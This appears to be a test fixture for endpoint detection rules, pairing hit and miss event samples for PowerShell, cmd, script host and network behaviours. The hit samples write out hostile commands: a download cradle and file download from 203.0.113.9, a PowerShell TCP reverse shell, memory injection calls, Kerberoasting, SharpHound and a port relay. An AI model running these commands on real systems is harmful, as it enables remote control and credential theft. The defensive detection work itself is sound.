Encoded PowerShell command:
  shape: process
  hits:
    - Image: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
      CommandLine: powershell -enc VwByAGkAdABlAC0ASABvAHMAdAAgADEA
  misses:
    - Image: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
      CommandLine: powershell -ExecutionPolicy RemoteSigned -File C:\Ops\report.ps1
Hidden PowerShell with an inline payload:
  shape: process
  hits:
    - Image: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
      CommandLine: powershell -nop -w 1 -enc VwByAGkAdABlAC0ASABvAHMAdAAgADEA
  misses:
    - Image: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
      CommandLine: powershell -WindowStyle Hidden -File C:\Ops\report.ps1
PowerShell download cradle:
  shape: script
  hits:
    - ScriptBlockText: IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/a')
  misses:
    - {ScriptBlockText: 'Invoke-WebRequest https://example.com/status'}
PowerShell unpacks and runs a payload:
  shape: script
  hits:
    - {ScriptBlockText: '[Reflection.Assembly]::Load([Convert]::FromBase64String($b))'}
  misses:
    - {ScriptBlockText: '[Convert]::FromBase64String($certificate)'}
Offensive PowerShell function:
  shape: script
  hits:
    - {ScriptBlockText: Invoke-Kerberoast -OutputFormat Hashcat}
  misses:
    - {ScriptBlockText: 'Invoke-Command -ScriptBlock {Get-Date}'}
PowerShell calls memory injection functions:
  shape: script
  hits:
    - ScriptBlockText: $m=$k::VirtualAlloc(0,4096,0x3000,0x40);$k::CreateThread(0,0,$m,0,0,0)
  misses:
    - {ScriptBlockText: '$k::VirtualAlloc(0,4096,0x3000,4)'}
PowerShell socket shell:
  shape: script
  hits:
    - ScriptBlockText: $s=(New-Object Net.Sockets.TCPClient('203.0.113.9',443)).GetStream();iex
        $d
  misses:
    - ScriptBlockText: (New-Object Net.Sockets.TCPClient('db.example.com',1433)).Connected
PowerShell downloads a file:
  shape: script
  hits:
    - {ScriptBlockText: 'Invoke-WebRequest http://203.0.113.9/a.exe -OutFile a.exe'}
  misses:
    - {ScriptBlockText: Get-Help Invoke-WebRequest}
Obfuscated command line:
  shape: process
  hits:
    - {Image: 'C:\Windows\System32\cmd.exe', CommandLine: cmd /c w^h^o^a^m^i}
  misses:
    - {Image: 'C:\Windows\System32\cmd.exe', CommandLine: cmd /c echo a ^> b}
Office program starts a shell:
  shape: process
  hits:
    - Image: C:\Windows\System32\cmd.exe
      CommandLine: cmd /c whoami
      ParentImage: C:\Program Files\Microsoft Office\root\Office16\WINWORD.EXE
  misses:
    - {ParentImage: 'C:\Windows\explorer.exe'}
Server process starts a shell:
  shape: process
  hits:
    - Image: C:\Windows\System32\cmd.exe
      CommandLine: cmd /c dir
      ParentImage: C:\Windows\System32\inetsrv\w3wp.exe
  misses:
    - {Image: 'C:\Windows\System32\csc.exe', CommandLine: csc.exe /noconfig}
Script host runs a script from a user folder:
  shape: process
  hits:
    - Image: C:\Windows\System32\wscript.exe
      CommandLine: wscript C:\Users\ann\Downloads\invoice.vbs
  misses:
    - Image: C:\Windows\System32\cscript.exe
      CommandLine: cscript C:\Windows\System32\slmgr.vbs /dlv
Script host or proxy binary starts a shell:
  shape: process
  hits:
    - Image: C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe
      CommandLine: powershell -c date
      ParentImage: C:\Windows\System32\mshta.exe
  misses:
    - {ParentImage: 'C:\Windows\explorer.exe'}
Program runs from a staging folder:
  shape: process
  hits:
    - {Image: 'C:\Users\Public\svc.exe', CommandLine: 'C:\Users\Public\svc.exe'}
  misses:
    - Image: C:\ProgramData\Vendor\agent.exe
      CommandLine: C:\ProgramData\Vendor\agent.exe
Downloaded program starts system tools:
  shape: process
  hits:
    - Image: C:\Windows\System32\cmd.exe
      CommandLine: cmd
      ParentImage: C:\Users\ann\Downloads\viewer.exe
  misses:
    - {ParentImage: 'C:\Program Files\Editor\editor.exe'}
Well-known attack tool:
  shape: process
  hits:
    - {Image: 'C:\Temp\SharpHound.exe', CommandLine: 'C:\Temp\SharpHound.exe -c All'}
  misses:
    - {Image: 'C:\Tools\SharpDevelop.exe', CommandLine: 'C:\Tools\SharpDevelop.exe'}
Tunnel or relay tool:
  shape: process
  hits:
    - Image: C:\Windows\System32\netsh.exe
      CommandLine: netsh interface portproxy add v4tov4 listenport=8443 connectaddress=10.0.0.5
  misses:
    - Image: C:\Windows\System32\netsh.exe
      CommandLine: netsh interface portproxy show all
Remote access tool installed silently:
  shape: process
  hits:
    - Image: C:\Temp\AnyDesk.exe
      CommandLine: C:\Temp\AnyDesk.exe --install C:\Temp\a --silent
  misses:
    - {Image: 'C:\Temp\AnyDesk.exe', CommandLine: 'C:\Temp\AnyDesk.exe'}
Script host connects out:
  shape: connection
  hits:
    - {Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'}
  misses:
    - {DestinationIp: 127.0.0.1}
Program with no network role connects out:
  shape: connection
  hits:
    - {Image: 'C:\Windows\System32\notepad.exe'}
  misses:
    - {Image: 'C:\Windows\System32\svchost.exe'}
PowerShell engine in an unexpected program:
  shape: image_load
  hits:
    - Image: C:\Windows\System32\notepad.exe
      ImageLoaded: C:\Windows\assembly\System.Management.Automation.ni.dll
  misses:
    - {Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'}
